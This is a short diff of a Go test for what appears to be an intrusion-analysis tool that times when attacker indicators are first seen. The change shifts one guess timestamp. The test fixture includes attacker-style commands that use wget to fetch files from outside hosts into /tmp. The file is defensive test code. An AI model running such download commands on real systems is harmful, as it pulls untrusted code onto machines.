@@ -111,7 +111,7 @@ func TestAPathThatWasLoggedWithoutItsQuotesIsNotCut(t *testing.T) {
 
 func TestAnIndicatorIsFirstSeenAtItsOwnCommand(t *testing.T) {
 	s := newSite("web")
-	s.guess("web", 0, attacker)
+	s.guess("web", -time.Minute, attacker)
 	s.typed("web", "bo", time.Minute, "wget http://203.0.113.20/a")
 	s.typed("web", "bo", 9*time.Minute, "wget -O /tmp/b http://203.0.113.21/b")
 	analysis, _ := s.examine(t)
